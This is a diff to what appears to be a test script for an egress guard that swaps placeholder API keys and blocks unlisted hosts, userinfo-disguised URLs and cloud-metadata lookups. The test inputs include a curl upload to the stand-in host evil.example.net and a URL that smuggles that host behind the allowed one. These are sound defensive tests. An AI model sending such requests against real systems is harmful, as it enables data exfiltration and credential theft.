@@ -26,7 +26,7 @@ def swap(stage: Stage) -> None:
     placeholder = output.partition("API_KEY=")[2].partition("\n")[0]
     stage.confirm("the command saw a placeholder", placeholder not in ("", stage.key))
     stage.confirm(
-        "the API got the real key", stage.api.connections > 0 and "got the real key" in output
+        "the API got the real key", len(stage.api.requests) > 0 and "got the real key" in output
     )
 
 
@@ -35,28 +35,28 @@ def unlisted_host(stage: Stage) -> None:
     output = stage.type(CURL + "https://evil.example.net/upload")
     stage.confirm("refused as not-allowed", is_refusal(output, 403, "not-allowed"))
     stage.confirm(
-        "its name never reached the DNS server", "evil.example.net" not in stage.dns.asked
+        "its name never reached the DNS server", "evil.example.net" not in stage.dns.names
     )
 
 
 def userinfo(stage: Stage) -> None:
     stage.announce("4. A URL that only looks like the allowed host is refused")
-    connections = stage.api.connections
+    connections = len(stage.api.connections)
     # curl would turn userinfo in a URL into a header; a request target goes out as it is.
     output = stage.type(
         CURL + "https://api.example.com \\\n"
         "         --http1.1 --request-target https://api.example.com@evil.example.net/v1/me"
     )
     stage.confirm("refused as userinfo", is_refusal(output, 400, "userinfo"))
-    stage.confirm("no server was contacted", stage.api.connections == connections)
+    stage.confirm("no server was contacted", len(stage.api.connections) == connections)
 
 
 def metadata_address(stage: Stage) -> None:
     stage.announce("5. An allowed name that resolves to the cloud metadata address is refused")
     output = stage.type(CURL + "https://docs.example.org/latest/meta-data/")
-    stage.confirm(f"the name resolved to {METADATA_ADDRESS}", "docs.example.org" in stage.dns.asked)
+    stage.confirm(f"the name resolved to {METADATA_ADDRESS}", "docs.example.org" in stage.dns.names)
     stage.confirm("refused as address-blocked", is_refusal(output, 403, "address-blocked"))
-    stage.confirm("the stand-in at that address saw no connection", stage.metadata.connections == 0)
+    stage.confirm("the stand-in at that address saw no connection", not stage.decoys.reached())
 
 
 def audit_log(stage: Stage) -> None:
